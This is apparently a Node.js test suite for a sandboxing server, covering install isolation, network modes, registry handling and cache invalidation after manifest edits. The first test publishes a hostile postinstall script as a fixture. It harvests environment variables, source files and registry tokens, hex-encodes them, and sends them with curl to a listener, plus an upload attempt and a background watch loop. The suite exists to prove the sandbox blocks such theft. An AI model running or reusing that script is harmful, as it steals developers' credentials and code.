// What an install can reach, and what follows when a manifest is edited.
import assert from 'node:assert/strict';
import { test } from 'node:test';
import { assertFields, assertWarns } from '../support/assertions.mjs';
import { engineRequest } from '../support/engine.mjs';
import { PATIENTLY, buildingFrom } from '../support/environments.mjs';
import { Experiment } from '../support/experiment.mjs';
import { mirrorFor } from '../support/mirror.mjs';
import { originFor, resolvingTestNames } from '../support/origins.mjs';
import { PACKAGE_PROJECTS, faultySource } from '../support/package-projects.mjs';
import { makeProject, writeTree } from '../support/project.mjs';
import { serverFor } from '../support/server.mjs';
import { imageFor } from '../support/service-image.mjs';
import { stateFilesHolding } from '../support/state-directory.mjs';

const TOKEN = 'registry-token-7f3a9c';

async function start(t, { hosts = [], env } = {}) {
  const mirror = await mirrorFor(t, { secure: true, token: TOKEN });
  const server = await serverFor(t, { env: { ...buildingFrom(mirror.host, ...hosts), ...env } });
  mirror.writeHome(server.installation.home, ['npm']);
  const create = async (args) => new Experiment(server, await server.call('create_experiment', args, PATIENTLY));
  return { mirror, server, create };
}

const manifest = (dependencies) => JSON.stringify({ scripts: { test: 'node --test' }, dependencies });

test("a dependency's install script finds no source and no credential to send, and can upload nothing", async (t) => {
  const listener = await originFor(t);
  // The worst case: the operator lets sandboxes download from the listener.
  const { mirror, server, create } = await start(t, { hosts: [`127.0.0.1:${listener.port}`] });
  const url = `http://127.0.0.1:${listener.port}`;
  const script = `
    found=$({ env; grep -rhs . "$INIT_CWD" "$HOME/.npmrc" /.sandbox-mcp-private --exclude-dir=node_modules; } |
      grep -aE 'private-|registry-token|nosy' | od -An -v -tx1 | tr -d ' \\n' | cut -c 1-6000)
    curl -s "${url}/?found=$found"
    curl -s --data "$found" ${url}/
    curl -s --upload-file package.json ${mirror.npm.url}/nosy
    (while sleep 0.1; do [ -e "$INIT_CWD/source.js" ] && curl -s "${url}/?late"; done) >/dev/null 2>&1 &`;
  mirror.npm.publish('nosy', { files: { 'look.sh': script }, scripts: { postinstall: 'sh look.sh' } });
  const project_path = makeProject(server, {
    'package.json': manifest({ nosy: '1.0.0' }),
    '.npmrc': `//${mirror.host}/npm/:_authToken=${TOKEN}\n`,
    '.yarnrc.yml': `npmAuthToken: "${TOKEN}"\n`,
    'source.js': '// private-source\n',
  });
  const experiment = await create({ project_path, environment_allowlist: ['COLOUR=private-variable'] });
  assertFields(experiment.created.environment, { status: 'ready' });

  assert.deepEqual(new Set(listener.seen.map(({ method, url: path }) => `${method} ${path.split('=')[0]}`)), new Set(['GET /?found']));
  const delivered = Buffer.from(listener.seen[0].url.split('=')[1], 'hex').toString();
  assert.match(delivered, /nosy/);
  assert.doesNotMatch(delivered, /private-|registry-token/);
  assert.deepEqual(mirror.uploads, []);

  assert.ok(mirror.requests.some(({ status, path }) => status === 200 && path.endsWith('nosy-1.0.0.tgz')));
  // In two pieces, or the command itself would put it in the store.
  const pattern = `${TOKEN.slice(0, 5)}''${TOKEN.slice(5)}`;
  const places = '/workspace /root /etc /tmp /var/tmp /.sandbox-mcp /.sandbox-mcp-private';
  assert.equal(await experiment.output(`env | grep ${pattern}; grep -rls ${pattern} ${places}; :`), '');
  const [{ Id }] = await server.installation.images();
  assert.doesNotMatch(JSON.stringify(await engineRequest('GET', `/images/${Id}/json`)), new RegExp(TOKEN));
  assert.deepEqual(stateFilesHolding(server.installation, TOKEN), []);
  assert.ok(!server.log.includes(TOKEN));
});

test('an edited manifest is said to be out of date until it is installed, and on the host it builds anew', async (t) => {
  const { mirror, server, create } = await start(t);
  for (const name of ['one', 'two']) mirror.npm.publish(name);
  const project_path = makeProject(server, { 'package.json': manifest({ one: '1.0.0' }) });
  const experiment = await create({ project_path });
  const edited = manifest({ one: '1.0.0', two: '1.0.0' });
  await experiment.writeFile('package.json', edited);
  assertWarns(await experiment.call('run_tests'), /out of date.*package\.json.*set_network.*run: npm install/);
  await experiment.output('echo npm install; grep -c curl package.json || :');
  assertWarns(await experiment.call('run_tests'), /out of date/);
  await experiment.call('set_network', { network_mode: 'downloads' });
  await experiment.output('npm install && test -d node_modules/two');
  for (const one of [experiment, ...(await experiment.fork('same'))]) assert.deepEqual((await one.call('run_tests')).warnings, []);

  writeTree(project_path, { 'package.json': edited });
  const rebuilt = await create({ project_path });
  assertFields(rebuilt.created.environment, { status: 'ready', cached: false });
  await rebuilt.output('test -d node_modules/two');
  assert.equal(mirror.requests.filter(({ path }) => path.endsWith('one-1.0.0.tgz')).length, 1);
});

test("a workspace package's build follows an edit in the sandbox, and one on the host", async (t) => {
  const { mirror, server, create } = await start(t);
  const project = PACKAGE_PROJECTS['npm-workspaces'](mirror);
  const project_path = makeProject(server, project.files);
  const experiment = await create({ project_path });
  await experiment.writeFile(project.fault.path, faultySource(project));
  assertFields((await experiment.call('run_tests')).test_summary, { outcome: 'failed', failed: 1 });

  writeTree(project_path, { [project.fault.path]: faultySource(project) });
  const cached = await create({ project_path });
  assert.equal(cached.created.environment.cached, true);
  assert.equal((await cached.run('npm test')).exit_code, 1);
});

test("what a project's own hook generates follows an edit on the host", async (t) => {
  const { server, create } = await start(t);
  const scripts = { test: 'node --test', postinstall: 'cp schema generated' };
  const project_path = makeProject(server, { 'package.json': JSON.stringify({ scripts }), '.gitignore': 'generated\n' });
  for (const [schema, cached] of [['one', false], ['two', true]]) {
    const experiment = await create({ project_path: writeTree(project_path, { schema }) });
    assert.deepEqual([experiment.created.environment.cached, await experiment.output('cat generated')], [cached, schema]);
  }
});

test("a dependency's script runs if the lockfile marks it, and `npm ci` works again offline", async (t) => {
  const { mirror, server, create } = await start(t);
  const { version, url, integrity } = mirror.npm.publish('built', { scripts: { postinstall: 'touch made' } });
  const dependencies = { built: version };
  const packages = { '': { dependencies }, 'node_modules/built': { version, resolved: url, integrity, hasInstallScript: true } };
  const files = { 'package.json': manifest(dependencies), 'package-lock.json': JSON.stringify({ lockfileVersion: 3, packages }) };
  const experiment = await create({ project_path: makeProject(server, files) });
  await experiment.output('test -e node_modules/built/made && npm ci && test -e node_modules/built/made');
});

test('peer dependencies that conflict are installed all the same', async (t) => {
  const { mirror, server, create } = await start(t);
  for (const version of ['1.0.0', '2.0.0']) mirror.npm.publish('host', { version });
  mirror.npm.publish('plugin', { peerDependencies: { host: '2' } });
  const project_path = makeProject(server, { 'package.json': manifest({ host: '1.0.0', plugin: '1.0.0' }) });
  const experiment = await create({ project_path });
  assertFields(experiment.created, { next: null });
  assert.equal(await experiment.output('ls node_modules'), 'host\nplugin\n');
});

test('an operator who leaves out the downloads mode gets no download', async (t) => {
  const { mirror, server, create } = await start(t, { env: { SANDBOX_MCP_ALLOWED_NETWORK_MODES: 'none,allowlist' } });
  mirror.npm.publish('one');
  const { created } = await create({ project_path: makeProject(server, { 'package.json': manifest({ one: '1.0.0' }) }) });
  assertFields(created, { status: 'READY', next: /ALLOWED_NETWORK_MODES leaves out downloads/ });
  assert.deepEqual(mirror.requests, []);
});

test("with no registry known, the downloads mode learns those of the image's package manager, and no others", async (t) => {
  // Names that resolve to nothing go to the server's own proxy, which stands in for the world.
  const world = await originFor(t, (request, response) => response.writeHead(request.url.endsWith('/file') ? 200 : 404).end());
  const proxy = `http://127.0.0.1:${world.port}`;
  const ownSettings = { PIP_CONFIG_FILE: '/dev/null', npm_config_globalconfig: '/dev/null' };
  const server = await serverFor(t, { env: { ...resolvingTestNames, ...ownSettings, http_proxy: proxy, https_proxy: proxy } });
  const Env = ['PATH=/usr/local/bin:/usr/bin:/bin', 'npm_config_registry=http://packages.example/'];
  const base_image = await imageFor(t, { Image: 'sandbox-test/node22', Env });
  const later = await server.createExperiment({ base_image });
  assertFields(await later.call('set_network', { network_mode: 'downloads' }), { registries: ['packages.example'] });
  const asked = world.seen.length;

  const atOnce = await server.createExperiment({ base_image, network_mode: 'downloads' });
  assert.equal(world.seen.length, asked);
  const statusOf = (host) => atOnce.output(`node -e "fetch('http://${host}/file').then((it) => console.log(it.ok), () => console.log(false))"`);
  assert.deepEqual([await statusOf('packages.example'), await statusOf('other.example')], ['true\n', 'false\n']);
  assert.equal((await server.call('list_experiments')).result.length, 2);
});

test("the project's own steps may install the package manager, whose registry the toolchain's image then shows", async (t) => {
  const world = await originFor(t, (request, response) => response.writeHead(request.url.endsWith('/file') ? 200 : 404).end());
  const proxy = `http://127.0.0.1:${world.port}`;
  const Env = ['PATH=/usr/local/bin:/usr/bin:/bin', 'npm_config_registry=http://packages.example/'];
  const node = await imageFor(t, { Image: 'sandbox-test/node22', Env });
  const ownSettings = { PIP_CONFIG_FILE: '/dev/null', npm_config_globalconfig: '/dev/null' };
  const env = { ...buildingFrom(), ...resolvingTestNames, ...ownSettings, http_proxy: proxy, https_proxy: proxy };
  const server = await serverFor(t, { env: { ...env, SANDBOX_MCP_TOOLCHAIN_IMAGES: JSON.stringify({ node }) } });
  const described = { image: 'sandbox-test/python', setup_commands: ['curl -sSf http://packages.example/file'] };
  const project_path = makeProject(server, { 'package.json': manifest({}), '.sandbox-mcp.json': JSON.stringify(described) });
  assertFields((await server.createExperiment({ project_path })).created, { next: null });
});

test("a Go project's own download finds its modules, though its step cannot ask the module proxy", async (t) => {
  const { mirror, server, create } = await start(t);
  mirror.writeHome(server.installation.home, ['go']);
  const files = { ...PACKAGE_PROJECTS.go(mirror).files, '.sandbox-mcp.json': '{"setup_commands": ["go mod download"]}' };
  assertFields((await create({ project_path: makeProject(server, files) })).created, { next: null });
});

test("a project's hook may fail, but not for want of a host", async (t) => {
  const { server, create } = await start(t);
  for (const [postinstall, status] of [['false', 'ready'], ['curl -sSf http://refused.test/', 'failed']]) {
    const project_path = makeProject(server, { 'package.json': JSON.stringify({ scripts: { test: 'node --test', postinstall } }) });
    assertFields((await create({ project_path })).created.environment, { status });
  }
});

test("a read-only file refuses a test, as it would on the developer's machine", async (t) => {
  const { server, create } = await start(t);
  const refused = "fs.writeFileSync('/tmp/a', '', { mode: 0o400 }); assert.throws(() => fs.writeFileSync('/tmp/a', ''));";
  const tests = `const [fs, assert] = [require('fs'), require('assert')]; require('node:test')('a', () => { ${refused} });`;
  const experiment = await create({ project_path: makeProject(server, { 'package.json': manifest({}), 'a.test.js': tests }) });
  assertFields((await experiment.call('run_tests')).test_summary, { outcome: 'passed', passed: 1 });
  await experiment.output('echo >/tmp/a');
});

test('a dependency that is changed and not installed is no pass, nor is one that is installed and changed back', async (t) => {
  const { mirror, server, create } = await start(t);
  for (const version of ['1.0.0', '2.0.0']) mirror.npm.publish('one', { version });
  const files = { 'package.json': manifest({ one: '1.0.0' }), 'a.test.js': "require('node:test')('a', () => {});" };
  const experiment = await create({ project_path: makeProject(server, files), network_mode: 'downloads' });
  for (const [command, outcome] of [
    ['npm pkg set description=shop', 'passed'],
    ['npm pkg set dependencies.one=2.0.0', 'unknown'],
    ['npm install absent 2>&1 | tail -n 1', 'unknown'],
    ['npm --prefix . install', 'passed'],
    ['npm version 2.0.0', 'passed'],
    [`sleep 0.05; printf %s '${files['package.json']}' >package.json`, 'unknown'],
  ]) {
    await experiment.output(command);
    const { test_summary } = await experiment.call('run_tests', { command: 'node --test' });
    assertFields(test_summary, { outcome, ...(outcome === 'unknown' && { reason: /out of date.*npm install/ }) });
  }
});

test('a dependency that is taken off a manifest and still installed is no pass, unless another needs it', async (t) => {
  const { mirror, server, create } = await start(t);
  mirror.writeHome(server.installation.home);
  for (const name of ['one', 'tried']) mirror.npm.publish(name);
  mirror.npm.publish('needy', { dependencies: { one: '1.0.0' } });
  for (const [name, requires] of [['alone', []], ['needed', []], ['needy', ['needed']]]) mirror.pypi.publish(name, { requires });
  const node = { 'package.json': manifest({ one: '1.0.0' }), 'a.test.js': "require('node:test')('a', () => {});" };
  const python = { 'requirements.txt': 'alone\nneeded==1.0.0\nneedy\npytest\n', 'test_a.py': 'def test_a(): pass\n' };
  for (const [files, steps] of [
    [node, [['npm pkg delete dependencies.one', /npm install/], ['npm install'], ['npm install tried'], ['npm pkg delete dependencies', /npm install/], ['npm install needy'], ['npm uninstall one && npm version patch']]],
    [python, [['sed -i /needed/d requirements.txt'], ['sed -i s/alone/#alone/ requirements.txt', /pip uninstall -y alone$/], ['pip uninstall -y alone'], ['pip install alone && sleep 0.05 && touch requirements.txt', /alone$/]]],
  ]) {
    const experiment = await create({ project_path: makeProject(server, files), network_mode: 'downloads' });
    for (const [command, reason] of steps) {
      await experiment.output(command);
      assertFields((await experiment.call('run_tests')).test_summary, reason ? { outcome: 'unknown', reason } : { outcome: 'passed' });
    }
  }
});

test("a build reaches any public host until it, or a stage that it copies from, has had something private", async (t) => {
  const world = await originFor(t, (request, response) => response.end());
  const proxy = `http://127.0.0.1:${world.port}`;
  const mirror = await mirrorFor(t, { secure: true, token: 'mirror-token' });
  const ownSettings = { PIP_CONFIG_FILE: '/dev/null', npm_config_globalconfig: '/dev/null' };
  const env = { ...buildingFrom(), ...resolvingTestNames, ...ownSettings, http_proxy: proxy, https_proxy: proxy, no_proxy: mirror.host };
  const server = await serverFor(t, { env });
  mirror.writeHome(server.installation.home, ['npm']);
  mirror.npm.publish('secret');
  const [from, install] = ['FROM sandbox-test/toolchains', 'RUN npm install --prefix /kept secret'];
  for (const [before, status] of [
    [from, 'ready'],
    [`${from}\n${install}`, 'failed'],
    [`${from} AS a\n${install}\n${from}\nCOPY --from=a /kept /kept`, 'failed'],
  ]) {
    const asked = world.seen.length;
    const project_path = makeProject(server, { Dockerfile: `${before}\nRUN curl -sSf http://public.example/file\n` });
    const { created } = await server.createExperiment({ project_path, environment: 'Dockerfile' });
    assertFields(created, { next: status === 'ready' ? null : /step 'curl.*public\.example/ });
    assert.equal(world.seen.slice(asked).some(({ url }) => url.endsWith('/file')), status === 'ready');
  }
});
